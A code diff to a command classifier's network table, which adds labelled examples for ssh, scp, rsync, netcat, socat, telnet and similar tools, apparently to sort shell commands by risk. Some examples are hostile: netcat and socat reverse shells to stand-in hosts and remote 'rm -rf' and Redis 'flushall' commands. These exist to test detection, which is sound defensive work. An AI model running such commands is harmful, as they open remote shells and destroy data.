@@ -25,20 +25,38 @@ export const network = (): Family => ({
       "-N -T -t -f -n -x -X -Y": "",
     },
     reader: readSsh,
+    strict: "ssh",
+    examples: { "ssh -B eth0 web rm data.db": "command.irreversible", "ssh h 'grep -r sudo /etc'": "command.network" },
   },
-  sshpass: { does: "unknown", operands: "command", flags: { "-p -d -P": "text", "-f": "load", "-e": "" } },
+  sshpass: {
+    does: "unknown",
+    operands: "command",
+    flags: { "-p -d -P": "text", "-f": "load", "-e": "" },
+    examples: { "sshpass -p x ssh h rm -rf /srv": "command.harm", "sshpass ls": "command.unknown" },
+  },
   "pdsh clush pssh|parallel-ssh": {
     does: "network",
     operands: "remote",
     flags: { "-w -g -H -l -u -t": "text", "-h": "read" },
+    examples: { "pssh -h hosts 'rm -rf /srv'": "command.irreversible", "pdsh -w web uptime": "command.network" },
   },
-  tsh: { does: "network anyVerb", subcommands: { ssh: { operands: "text remote" } }, otherwise: {} },
+  tsh: {
+    does: "network anyVerb",
+    subcommands: { ssh: { operands: "text remote" } },
+    otherwise: {},
+    examples: { "tsh ssh web rm -rf /srv": "command.irreversible", "tsh ssh web uptime": "command.network" },
+  },
   scp: {
     operands: "text",
     flags: { ...SSH_FLAGS, "-P -X": "text", "-b": "read network", "-S -D": "launch", "-r -p -O -B": "" },
     reader: (call) => {
       readSshOptions(call);
       return readRemoteCopy(call);
+    },
+    strict: true,
+    examples: {
+      "scp a.txt h:/var/lib/mysql/x": "command.irreversible",
+      "scp h:/etc/nginx/nginx.conf .": "command.network",
     },
   },
   sftp: {
@@ -49,8 +67,16 @@ export const network = (): Family => ({
       readSshOptions(call);
       readFtpCommands(call);
     },
+    strict: true,
+    examples: { "sftp -b ../outside/x": "path.outside", "sftp a.txt": "command.network" },
   },
-  "ftp lftp tftp": { does: "download", flags: { "-e|-c -u": "text" }, reader: readFtpCommands },
+  "ftp lftp tftp": {
+    does: "download",
+    flags: { "-e|-c -u": "text" },
+    reader: readFtpCommands,
+    strict: true,
+    examples: { "lftp -e 'rm a' example.com": "command.irreversible", "ftp example.com": "command.network" },
+  },
   rsync: {
     does: "namesChanges",
     operands: "text",
@@ -71,6 +97,11 @@ export const network = (): Family => ({
         "",
     },
     reader: readRemoteCopy,
+    strict: true,
+    examples: {
+      "rsync -a --del build/ h:/srv/": "command.irreversible",
+      "rsync -an --delete src/ build/": "command.everyday",
+    },
   },
   "ssh-keygen": {
     does: "unknown",
@@ -87,9 +118,21 @@ export const network = (): Family => ({
       for (const word of call.values("-f")) call.use(word, isLocal ? "load" : "write");
       return { isLocal };
     },
+    strict: true,
+    examples: { "ssh-keygen -R example.com": "command.system", "ssh-keygen -lf certs/a.pub": "command.local" },
   },
-  "ssh-add": { does: "network", flags: { "-D -d": "system", "-l -L": "local" } },
-  "ssh-copy-id": { does: "network irreversible", flags: { "-n": "dryRun" } },
+  "ssh-add": {
+    does: "network",
+    flags: { "-D -d": "system", "-l -L": "local" },
+    strict: true,
+    examples: { "ssh-add -D": "command.system", "ssh-add -l": "command.local" },
+  },
+  "ssh-copy-id": {
+    does: "network irreversible",
+    flags: { "-n": "dryRun" },
+    strict: true,
+    examples: { "ssh-copy-id web": "command.irreversible", "ssh-copy-id -n web": "command.network" },
+  },
   "nc|netcat|ncat|nc.traditional|nc.openbsd": {
     does: "download",
     operands: "text",
@@ -101,14 +144,34 @@ export const network = (): Family => ({
       "-l|--listen -U -z -v -n -u -k -N -4 -6": "",
     },
     reader: readNetcat,
+    strict: true,
+    examples: { "nc -e /bin/sh example.invalid 1": "command.harm", "nc -zv localhost 5432": "command.network" },
   },
-  telnet: { does: "download", operands: "text", reader: readNetcat },
-  socat: { does: "download", operands: "text", reader: readSocat },
+  telnet: {
+    does: "download",
+    operands: "text",
+    reader: readNetcat,
+    strict: true,
+    examples: { "echo flushall | telnet db 6379": "command.irreversible", "telnet db 6379": "command.network" },
+  },
+  socat: {
+    does: "download",
+    operands: "text",
+    reader: readSocat,
+    strict: true,
+    examples: { "socat TCP:example.com:1 EXEC:sh": "command.harm", "socat - TCP:example.com:1": "command.network" },
+  },
   "ping ping6 traceroute mtr ssh-keyscan": {
     does: "network",
     operands: "address",
     flags: { "-c -i -W -t -s -m -p -T": "text" },
+    strict: true,
+    examples: { "ping -c 1 example.com": "command.network" },
   },
-  "dig nslookup host whois nmap ngrok mail sendmail": { does: "network" },
-  nsupdate: { does: "network irreversible" },
+  "dig nslookup host whois nmap ngrok mail sendmail": {
+    does: "network",
+    strict: true,
+    examples: { "dig +short example.com": "command.network" },
+  },
+  nsupdate: { does: "network irreversible", examples: { nsupdate: "command.irreversible" } },
 });
